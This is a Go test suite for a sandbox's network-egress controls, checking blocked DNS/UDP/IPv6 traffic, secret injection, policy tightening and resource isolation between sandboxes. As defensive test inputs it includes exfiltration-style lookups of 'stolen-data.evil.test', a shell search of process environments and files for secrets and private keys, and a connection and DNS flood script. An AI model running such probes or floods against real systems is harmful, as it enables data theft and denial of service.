package egresstest

import (
	"compress/gzip"
	"encoding/base64"
	"errors"
	"fmt"
	"net"
	"net/http"
	"os"
	"strings"
	"testing"
	"time"

	"github.com/paddock-sandbox/paddock/egress"
	"github.com/paddock-sandbox/paddock/internal/egress/testserver"
	"github.com/paddock-sandbox/paddock/sandbox"
)

// nothingElseLeaves aims only at the test's own servers, by the names and addresses
// that the sandbox has for them.
func nothingElseLeaves(t *testing.T, backend target) {
	server := testserver.HTTP(t, nil, func(_ http.ResponseWriter, r *http.Request) { t.Errorf("a request for %s arrived", r.Host) })
	packets, err := net.ListenUDP("udp4", net.UDPAddrFromAddrPort(server))
	check(t, err)
	defer packets.Close() //nolint:errcheck // it was only read
	closed := Config(t, "deny-all", Hosts{"*.test": server})
	closed.Policy = egress.Policy{}
	b := open(t, backend, sandbox.Config{Egress: closed})
	b.need(t, "curl")
	b.need(t, "python3")
	b.want(t, "curl -sS http://a.test/", "Could not resolve host")

	check(t, b.SetPolicy(Policy(t, fmt.Sprintf(`allow: ["a.test:%d"]`, server.Port()))))
	b.want(t, "getent hosts a.test", "[0]")
	b.want(t, "getent hosts stolen-data.evil.test", "[2]")
	b.want(t, "RES_OPTIONS=use-vc getent hosts over-tcp.evil.test", "[2]")
	b.want(t, "curl -sS http://a.test/", "the policy does not allow this host and port")
	b.want(t, "curl -sS http://"+server.String(), "[7]") // that is the sandbox's own loopback
	b.want(t, fmt.Sprintf(`python3 -c "
import socket
udp = socket.socket(type=socket.SOCK_DGRAM)
udp.sendto(b'data', ('a.test', %d))
udp.sendto(b'data', ('127.0.0.1', %[1]d))
try: socket.getaddrinfo('a.test', 80, socket.AF_INET6)
except socket.gaierror: print('no IPv6 address')
print('IPv6 routes:', [r for r in open('/proc/net/ipv6_route') if r.split()[-1] != 'lo'] if socket.has_ipv6 else [])
import fcntl
up = lambda name: fcntl.ioctl(udp, 0x8913, name.encode().ljust(40, bytes(1)))[16] & 1  # SIOCGIFFLAGS, IFF_UP
names = [name for _, name in socket.if_nameindex()]
print(*names, 'up:', *filter(up, names))"`, server.Port()), "no IPv6 address\nIPv6 routes: []\n"+strings.Join(append([]string{"lo"}, backend.Interfaces...), " ")+" up: lo\n[0]")
	check(t, packets.SetReadDeadline(time.Now().Add(100*time.Millisecond)))
	if _, _, err := packets.ReadFrom(make([]byte, 10)); !errors.Is(err, os.ErrDeadlineExceeded) {
		t.Errorf("a datagram left the sandbox: %v", err)
	}
	for _, host := range []string{"stolen-data.evil.test", "over-tcp.evil.test"} {
		if b.audited && !strings.Contains(b.audit(), `"host":"`+host+`","method":"A","action":"deny"`) {
			t.Errorf("no record of %s in %s", host, b.audit())
		}
	}
}

func secretStaysOutside(t *testing.T, backend target) {
	b := openWith(t, backend, injecting, Hosts{"api.test": testserver.HTTPS(t, authorized(func(w http.ResponseWriter, r *http.Request) {
		key := r.Header.Get("Authorization")
		w.Header().Set("Echo", key)
		w.Header().Set("Content-Encoding", "gzip")
		z := gzip.NewWriter(w)
		_, _ = fmt.Fprint(z, key, " ", base64.StdEncoding.EncodeToString([]byte(key)))
		_ = z.Close()
	}))})
	b.need(t, "curl")
	b.want(t, "curl -sSv --compressed https://api.test/ 2>/tmp/trace | tee reply", "Bearer "+stars+" QmVhcmVyIH****")

	// The search never holds the whole secret, or it would find itself.
	search := fmt.Sprintf(`{ env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline; } >/tmp/processes 2>/dev/null
		grep -rlsa -D skip -e '%s[%s]' -e 'BEGIN.* PRIVATE KE[Y]' /workspace /tmp /root /run /home /etc/environment /etc/profile.d; true`, Secret[:len(Secret)-1], Secret[len(Secret)-1:])
	if found := b.sh(t, search); found != "[0]" {
		t.Errorf("found in %s", found)
	}
	check(t, b.WriteFile(t.Context(), "planted", []byte(Secret)))
	b.want(t, search, "/workspace/planted")

	stored, err := b.Policy().MarshalJSON()
	check(t, err)
	refused := b.SetPolicy(Policy(t, `allow: {a.test: [{transform: [{headers: {A: "${secret:KEY}${secret:MISSING}"}}]}]}`))
	if shown := fmt.Sprintln(b.audit(), string(stored), b.Policy(), refused); refused == nil || strings.Contains(shown, Secret) || b.audited && !strings.Contains(b.audit(), `"action":"transform"`) {
		t.Errorf("the host shows: %s", shown)
	}
}

// hold answers with a line, and then keeps the reply open.
func hold(w http.ResponseWriter, r *http.Request) {
	_, _ = fmt.Fprintln(w, "open")
	w.(http.Flusher).Flush()
	<-r.Context().Done()
}

func tightening(t *testing.T, backend target) {
	b := openWith(t, backend, injecting, Hosts{"*.test": testserver.HTTPS(t, hold)})
	b.need(t, "curl")
	injected, relayed := b.follow(t, "curl -sN https://api.test/"), b.follow(t, "curl -sN --cacert upstream.pem https://relayed.test/")
	if got := injected() + relayed(); got != "openopen" {
		t.Fatalf("got %q", got)
	}
	for i, policy := range []string{"allow: [relayed.test]", "deny-all"} {
		next := []func() string{injected, relayed}[i]
		check(t, b.SetPolicy(Policy(t, policy)))
		if got := next(); !strings.HasPrefix(got, "status") || got == "status 0" || b.audited && strings.Count(b.audit(), `"reason":"policy-changed"`) != i+1 {
			t.Errorf("under %s: %q, with the log %s", policy, got, b.audit())
		}
	}
}

func keptPolicy(t *testing.T, backend target) {
	full := sandbox.Config{Name: "egress-kept", Egress: Config(t, "deny-all", Hosts{"api.test": testserver.HTTPS(t, authorized(hello))})}
	visit := func(change func(*egress.Config), want string) {
		t.Helper()
		c := full
		c.Egress.Policy = egress.Policy{}
		change(&c.Egress)
		b := open(t, backend, c)
		b.want(t, "curl -s https://api.test/", want)
		check(t, b.Close())
	}
	first := open(t, backend, full)
	first.need(t, "curl")
	check(t, errors.Join(first.SetPolicy(Policy(t, injecting)), first.Close()))

	bare := sandbox.Config{Name: full.Name}
	if _, err := sandbox.Open(t.Context(), backend.Backend, bare); err == nil || !strings.Contains(err.Error(), "kept with the sandbox") || !strings.Contains(err.Error(), "KEY was not given") {
		t.Fatalf("without the secret: %v", err)
	}
	visit(func(c *egress.Config) { c.Offline, c.Secrets = true, nil }, "[6]")
	visit(func(*egress.Config) {}, "hello[0]")
	visit(func(c *egress.Config) { c.Policy = egress.DenyAll() }, "[6]")
	visit(func(*egress.Config) {}, "[6]")
	check(t, sandbox.Remove(t.Context(), backend.Backend, full.Name, sandbox.RemoveOptions{}))
}

func neighbours(t *testing.T, backend target) {
	hosts := Hosts{"api.test": testserver.HTTPS(t, authorized(hello))}
	greedy, other := openWith(t, backend, injecting, hosts), openWith(t, backend, injecting, hosts)
	greedy.need(t, "curl")
	greedy.need(t, "python3")
	before, started := liveHeap(), time.Now()
	next := greedy.follow(t, `python3 -uc "
import os, select, socket, time
address, held = socket.gethostbyname('api.test'), []
for _ in range(900):
    try:
        held.append(socket.create_connection((address, 443)))
        held[-1].send(b'\x16\x03\x01\x3f\x00' + bytes(8000))
    except OSError: pass
def still_open():
    poll = select.poll()
    for s in held: poll.register(s, select.POLLIN)
    return len(held) - len(poll.poll(0))
while still_open() > 256: time.sleep(0.01)
print(still_open())
udp, resolver = socket.socket(type=socket.SOCK_DGRAM), open('/etc/resolv.conf').read().split()[1]
while not os.path.exists('stop'):
    for _ in range(100): udp.sendto(b'\0\0\0\0\0\1\0\0\0\0\0\0\5flood\4test\0\0\1\0\1', (resolver, 53))
"`)
	if got := next(); got != "256" {
		t.Fatalf("the sandbox holds %s connections", got)
	}
	other.want(t, "for i in $(seq 10); do curl -sS https://api.test/; done", strings.Repeat("hello", 10)+"[0]")
	if grown := int64(liveHeap() - before); grown > 32<<20 {
		t.Errorf("the heap grew by %d bytes", grown)
	}
	check(t, greedy.WriteFile(t.Context(), "stop", nil))
	if got, records := next(), strings.Count(greedy.audit(), "flood.test"); got != "status 0" || greedy.audited && records == 0 || float64(records) > 1000*(time.Since(started).Seconds()+1) {
		t.Errorf("%s, with %d records of the flood", got, records)
	}
}

// setupPolicy has a setup that tries to leave a download running, and a sandbox that may reach only another host.
func setupPolicy(t *testing.T, backend target) {
	cut := make(chan struct{}, 1)
	c := sandbox.Config{Egress: Config(t, "allow: [real.test]", Hosts{"*.test": testserver.HTTP(t, nil, func(w http.ResponseWriter, r *http.Request) {
		if r.URL.Path == "/held" {
			hold(w, r)
			cut <- struct{}{}
		}
		_, _ = fmt.Fprint(w, r.Host)
	})})}
	var err error
	c.Snapshots.Store = ownStore(t)
	c.Manifest, err = sandbox.ParseManifest([]byte(`
setup:
  policy: {allow: [setup.test]}
  commands:
    - curl -sS http://setup.test/ > got; curl -s http://real.test/ >> got || true
    - setsid curl -sN http://setup.test/held > held 2>&1 & until [ -s held ]; do sleep 0.01; done
`), "")
	check(t, err)
	b := open(t, backend, c)
	select {
	case <-cut:
	case <-time.After(time.Minute):
		t.Error("a connection of the setup is still open")
	}
	b.want(t, "cat got; curl -s http://real.test/; curl -s http://setup.test/", "setup.testreal.test[6]")
}
